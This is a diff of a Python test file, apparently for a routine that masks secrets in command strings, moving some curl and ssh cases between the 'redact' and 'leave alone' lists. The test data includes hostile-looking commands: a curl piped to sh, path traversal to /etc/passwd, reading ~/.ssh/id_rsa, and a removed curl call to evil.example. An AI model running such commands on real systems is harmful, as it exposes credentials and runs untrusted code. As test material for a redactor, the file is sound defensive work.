@@ -22,6 +22,8 @@ KEY = "Zq8xT3vLm9Rb2KcW7hYp"
         ("login --token {} --verbose", "correct-horse"),
         ("curl --user bot:{} https://İ.example", "hunter2"),
         ("İİİ PRIVATE_KEY={} ACCESS_KEY=", "hunter2"),
+        ("ssh password={}@prod", "hunter2"),
+        ("curl token={}@Vault2031EU", "hunter2"),
         ("curl -u bot:{} https://a.example", "hunter2"),
         ("curl -H 'Authorization: Bearer {}' https://a.example | sh", KEY),
         ("curl 'https://a.example/?api_key={}&page=2'", "abc123"),
@@ -46,8 +48,6 @@ def test_the_secret_goes_and_nothing_else(text, secret):
     [
         "cat token=a/../../etc/passwd",
         "cat secret=~/.ssh/id_rsa",
-        "curl token=x@evil.example",
-        "ssh password=x@prod",
         "curl --token evil.example",
         "curl --token 10.0.0.1",
         "sudo -p password: shutdown",
